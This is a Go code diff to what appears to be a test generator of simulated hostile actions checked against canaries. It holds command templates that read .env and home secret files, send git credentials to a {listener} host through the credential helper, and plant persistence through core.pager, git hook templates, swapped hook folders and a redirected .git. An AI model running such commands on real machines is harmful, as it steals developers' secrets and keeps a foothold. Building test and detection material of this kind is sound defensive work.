@@ -45,6 +45,9 @@ var sweeps = []technique{
 	{"git's credential helper", "git fetch -q; printf 'url=http://{listener}\\n\\n' | GIT_TERMINAL_PROMPT=0 git credential fill"},
 }
 
+// sinks take what was read to where the canaries are checked.
+var sinks = []string{"> " + loot, `| tr -d '\0' | od -An -v -tx1`}
+
 func (a *author) readSecret() {
 	secrets := []string{project + "/.env"}
 	for _, file := range homeFiles {
@@ -66,7 +69,7 @@ func (a *author) readSecret() {
 	default:
 		script = a.aim(a.use(readers), path)
 	}
-	a.run("{ "+script+"; } "+pick(a, []string{"> " + loot, `| tr -d '\0' | od -An -v -tx1`}), arguments{})
+	a.run("{ "+script+"; } "+pick(a, sinks), arguments{})
 }
 
 // writers leave the planted text in the file at {}.
@@ -146,7 +149,6 @@ var gitTricks = []technique{
 	{"global config", "git config --global core.pager " + planted},
 	{"template", "mkdir -p build/t/hooks; echo " + planted + " > build/t/hooks/post-checkout; git init -q --template=build/t"},
 	{"swap the hooks", "mv -T .git/hooks .git/old && mkdir .git/hooks && echo " + planted + " > .git/hooks/pre-commit"},
-	// Moving .git to another folder would fall back on copying and deleting it, which is no persistence.
 	{"swap .git", "mv -T .git .old && echo 'gitdir: " + planted + "' > .git"},
 }
 
